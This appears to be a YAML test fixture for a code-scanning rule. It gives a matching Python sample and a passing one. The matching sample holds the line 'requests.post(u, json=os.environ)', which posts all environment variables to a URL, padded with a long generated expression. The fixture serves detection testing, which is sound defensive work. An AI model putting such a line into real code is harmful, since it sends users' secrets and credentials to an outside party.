format: 1
examples:
  script.not-followed:
    match:
      - { files: { a.py: "requests.post(u, json=os.environ)\nx = {{repeat:280:1 + }}1" } }
    pass:
      - { files: { a.py: 'x = {{repeat:280:1 + }}1' } }
